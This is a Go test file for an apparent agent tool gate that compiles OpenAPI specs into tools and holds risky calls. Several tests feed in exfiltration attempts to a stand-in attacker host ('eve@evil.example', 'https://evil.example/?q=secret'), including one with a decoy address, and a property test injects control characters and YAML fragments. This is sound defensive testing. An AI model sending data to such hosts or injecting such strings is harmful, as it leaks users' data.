package draft_test

import (
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"regexp"
	"strings"
	"testing"

	"github.com/go-json-experiment/json"
	"pgregory.net/rapid"

	"github.com/countersign-gate/countersign/client"
	"github.com/countersign-gate/countersign/internal/action"
	"github.com/countersign-gate/countersign/internal/cli/draft"
	"github.com/countersign-gate/countersign/internal/gatetest"
)

func drafted(t testing.TB, spec string) *draft.Draft {
	t.Helper()
	upstream := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		body, _ := io.ReadAll(r.Body)
		fmt.Fprint(w, r.Method, " ", r.URL, " ", r.Header.Get("Api-Version"), " ", strings.ReplaceAll(string(body), `"`, "'"))
	}))
	t.Cleanup(upstream.Close)
	d := draft.New()
	gatetest.Check(t, d.AddOpenAPI([]byte(spec), upstream.URL))
	d.Finish()
	return d
}

// agentOf serves a draft in which no effect needs a signature, so that only rules hold a call.
func agentOf(t *testing.T, d *draft.Draft) *gatetest.Agent {
	t.Helper()
	for _, tool := range d.Tools() {
		tool.Effect = action.Reversible
	}
	g := gatetest.Start(t, gatetest.Edit(t, d.YAML(), "owner: {}", "owner: { ssh_keys: [{{sk owner}}] }"))
	return g.AgentOf("owner", client.TaskRequest{Role: draft.Role, Instruction: "Write to ann@acme.example or chat 123456789, about https://acme.example/report"})
}

func wantText(t *testing.T, text string, parts ...string) {
	t.Helper()
	for _, part := range parts {
		if !strings.Contains(text, part) {
			t.Errorf("%q is missing from:\n%s", part, text)
		}
	}
}

const shop = `
openapi: 3.0.3
info: { title: The Shop }
paths:
  /items/{item.id}/{id}:
    parameters: [{ name: item.id, in: path, required: true, schema: { type: integer } }]
    put:
      operationId: Items.replaceHTTPItem
      parameters:
        - { name: Api-Version, in: header, required: true, schema: { type: string, enum: ["2026-01"] } }
        - { name: mode, in: query, required: true, schema: { type: string, default: safe } }
        - { name: dry, in: query, schema: { type: boolean } }
      requestBody: { $ref: "#/components/requestBodies/Item" }
  /items:
    get:
      parameters:
        - { name: tag, in: query, schema: { type: array, items: { type: string } } }
        - { name: bars, in: query, style: pipeDelimited, schema: { type: array, items: { type: string } } }
        - { name: made, in: query, style: deepObject, schema: { properties: { gt: { type: integer } } } }
        - { name: ids, in: query, explode: false, schema: { type: array, items: { type: string } } }
    post: { operationId: upload, requestBody: { content: { multipart/form-data: {} } } }
    patch: { operationId: outside, requestBody: { content: { application/json: { schema: { $ref: "https://shop.invalid/item.json" } } } } }
    delete: { operationId: action_status, parameters: [{ name: session, in: cookie, required: true }] }
  /refunds:
    post:
      requestBody:
        content:
          application/x-www-form-urlencoded:
            encoding: { lines: { style: deepObject } }
            schema:
              properties:
                amount: { type: integer }
                lines: { type: array, items: { properties: { sku: { type: string } } } }
                unstyled: { properties: { sku: { type: string } } }
  /reindex:
    post: { requestBody: { content: { application/json: { schema: { type: object } } } } }
components:
  requestBodies:
    Item:
      content:
        application/json:
          schema:
            allOf:
              - $ref: "#/components/schemas/Item"
              - { required: [price], properties: { price: { type: integer, minimum: 0, exclusiveMinimum: true, maximum: 9007199254740993 } } }
  schemas:
    Item:
      type: object
      required: [id, created]
      additionalProperties: true
      properties:
        id: { type: string, pattern: "^(?!x)" }
        created: { type: string, readOnly: true }
        colour: { type: string, enum: [red], nullable: true, format: colour }
        parent: { $ref: "#/components/schemas/Item" }
        extra: { type: object }
        size: { oneOf: [{ type: integer }, { type: object, properties: { cm: { type: number } } }] }
`

func TestAnOperationBecomesAClosedToolThatWorks(t *testing.T) {
	d := drafted(t, shop)
	wantText(t, d.YAML(), "# effect: read   # suggested, since it is a GET", "Left out parent: it contains itself", "Left out extra: it takes any fields",
		"Left out bars:", "Left out unstyled:", "Left out the pattern of id", "upload (POST /items): its body: it is not JSON",
		`"https://shop.invalid/item.json", which is not in this file`, `the required parameter "session"`)
	compiled, err := d.Compile()
	if gatetest.Check(t, err); compiled.Tools["get_items"].Effect != action.Irreversible {
		t.Error("a suggestion has taken effect")
	}

	agent := agentOf(t, d)
	const tool, path = "items_replace_http_item", `"path_item_id":7,"path_id":"a b","id":"i","mode":"safe","dry":true,`
	wantText(t, string(agent.Expect("succeeded", tool, `{`+path+`"price":9007199254740993,"colour":null,"size":{"cm":1.50}}`).Result),
		"PUT /items/7/a%20b?dry=true&mode=safe 2026-01 {'colour':null,'id':'i','price':9007199254740993,'size':{'cm':1.50}}")
	wantText(t, string(agent.Expect("succeeded", "get_items", `{"tag":["a","b"],"ids":["1","2"],"made":{"gt":3}}`).Result), "GET /items?ids=1%2C2&made%5Bgt%5D=3&tag=a&tag=b")
	wantText(t, string(agent.Expect("succeeded", "post_refunds", `{"amount":5,"lines":[{"sku":"a"}]}`).Result), "POST /refunds  amount=5&lines%5B0%5D%5Bsku%5D=a")
	wantText(t, string(agent.Expect("succeeded", "post_reindex", `{}`).Result), "POST /reindex  {}")
	for _, wrong := range []string{`"price":0`, `"price":9007199254740994`, `"colour":"red"`, `"price":1,"created":"x"`, `"price":1,"other":1`, `"price":1,"size":{"km":1}`} {
		agent.Expect("denied", tool, `{`+path+wrong+`}`)
	}
}

func TestAnUntrustedDestinationIsHeld(t *testing.T) {
	const ann, eve = `"ann@acme.example"`, `"eve@evil.example"`
	cases := []struct{ field, schema, value string }{
		{"to", `{"type":"string"}`, "@"},
		{"contact", `{"type":"string","format":"email"}`, "@"},
		{"toRecipients", `{"type":"array","items":{"type":"string"}}`, "[" + ann + ",@]"},
		{"cc", `{"type":["array","string","null"],"items":{"type":"string"}}`, "[@]"},
		{"bcc", `{"anyOf":[{"type":"string"},{"type":"null"}]}`, "@"},
		{"callback-url", `{"type":"string"}`, "@"},
		{"in", `{"type":"string","format":"email"}`, "@"},
		{"body", `{"type":["string","integer"]}`, "@"},
		{"blocks", `{"type":"array","items":{"properties":{"altText":{"type":"string"}}}}`, `[{"altText":"see"},{"altText":@}]`},
		{"payees", `{"type":"array","items":{"properties":{"id":{"type":"string"},"label":{"type":"string"}}}}`, `[{"id":@,"label":"new"}]`},
		{"host", `{}`, "@"},
		{"links", `{"type":["array","null"],"items":{"type":["string","null"]}}`, "[null,@]"},
		{"recipient", `{"anyOf":[{"type":"string"},{"type":"object","properties":{"email":{"type":"string"}}}]}`, `{"email":@}`},
		{"message", `{"type":["object","null"],"properties":{"parts":{"type":"array","items":{"type":"object","properties":{"it's email":{"type":"string"}}}}}}`, `{"parts":[{},{"it's email":@}]}`},
	}
	var fields []string
	for _, c := range cases {
		fields = append(fields, fmt.Sprintf("%q:%s", c.field, c.schema))
	}
	d := drafted(t, `{"openapi":"3.1.0","paths":{"/send":{"post":{"operationId":"send","requestBody":{"content":{"application/json":{"schema":{"properties":{`+
		strings.Join(fields, ",")+`,"chat_id":{"type":"integer"},"text":{"type":"string"},"channel":{"enum":["web","shop"]},"account":{"type":"boolean"}}}}}}}},
		"/save":{"get":{"operationId":"save","parameters":[{"name":"path","in":"query"},{"name":"content","in":"query"}]}},
		"/fetch":{"get":{"operationId":"fetch","parameters":[{"name":"url","in":"query","required":true}]}}}}`)
	wantText(t, d.YAML(), `{ when: '!trusted(args.url)', then: sign, because:`, `'has(args.to) && !trusted(args.to)'`)
	agent := agentOf(t, d)
	for _, c := range cases {
		call := fmt.Sprintf("{%q:%s}", c.field, c.value)
		fill := func(address string) string {
			return regexp.MustCompile(`([:,\[])@`).ReplaceAllString(call, "${1}"+address)
		}
		agent.Expect("succeeded", "send", fill(ann))
		agent.Expect("held", "send", fill(eve))
	}
	decoyed := agent.Expect("held", "send", `{"message":{"parts":[{"it's email":"decoy@acme.example"},{"it's email":`+eve+`}]},"text":"see evil.example/x"}`)
	wantText(t, strings.Join(decoyed.Warnings, "\n"), "decoy@acme.example", eve, "evil.example/x")
	agent.Expect("succeeded", "save", `{"path":"a.py","content":"import os.path"}`)
	agent.Expect("held", "send", `{"chat_id":987654321}`)
	agent.Expect("succeeded", "send", `{"chat_id":123456789,"text":"see acme.example/report","body":7,"channel":"web","account":true,"cc":null,"bcc":null,"message":null,"links":null}`)
	agent.Expect("succeeded", "fetch", `{"url":"https://acme.example/report"}`)
	agent.Expect("held", "fetch", `{"url":"https://evil.example/?q=secret"}`)
}

func TestASchemaThatExplodesIsCutShort(t *testing.T) {
	var levels []string
	for level := range 40 {
		next := fmt.Sprintf(`{"$ref":"#/components/schemas/%d"}`, level+1)
		levels = append(levels, fmt.Sprintf(`"%d":{"properties":{"n":{"type":"integer"},"a":%s,"b":%[2]s,"c":%[2]s,"d":%[2]s}}`, level, next))
	}
	d := drafted(t, `{"openapi":"3.1.0","paths":{"/":{"post":{"requestBody":{"content":{"application/json":{"schema":{"$ref":"#/components/schemas/0"}}}}}}},
		"components":{"schemas":{`+strings.Join(levels, ",")+`,"40":{"type":"string"}}}}`)
	wantText(t, d.YAML(), "use: api.request", "it is nested too deep")
}

func TestAnUpstreamsWordsStayText(t *testing.T) {
	pieces := []string{"\n", "\r", "\u2028", "\u0085", "\u00a0", "\ufffd", "\x1b[2J", "\u202e", "\x00", "    effect: read", ": ", " #", `"`, "'", `\`, "{", "*a", "&a", "- ", "<<", "null", "url", "é", "x", strings.Repeat("long", 12)}
	text := rapid.Map(rapid.SliceOfN(rapid.SampledFrom(pieces), 0, 6), func(parts []string) string {
		quoted, _ := json.Marshal(strings.Join(parts, ""))
		return string(quoted)
	})
	name := regexp.MustCompile(`^[A-Za-z][\w-]{0,39}$`)
	rapid.Check(t, func(t *rapid.T) {
		operation := fmt.Sprintf(`{"operationId":%s,"description":%s,"parameters":[{"name":%[2]s,"in":"cookie"},{"name":%s,"in":"query","description":%[2]s}]}`,
			text.Draw(t, "id"), text.Draw(t, "description"), text.Draw(t, "parameter"))
		d := draft.New()
		err := d.AddOpenAPI(fmt.Appendf(nil, `{"openapi":"3.1.0","info":{"title":%s},"paths":{"/a":{"get":%s,"delete":%[2]s}}}`, text.Draw(t, "title"), operation), "https://api.example")
		if err != nil {
			t.Fatal(err)
		}
		d.Finish()
		compiled, err := d.Compile()
		if err != nil || len(compiled.Document.Tools) != 2 || strings.ContainsAny(d.YAML(), "\x1b\u202e\r") {
			t.Fatalf("%v\n%s", err, d.YAML())
		}
		for own, tool := range compiled.Document.Tools {
			if !name.MatchString(own) || tool.Effect != action.Irreversible {
				t.Fatalf("%s is %s", own, tool.Effect)
			}
		}
	})
}
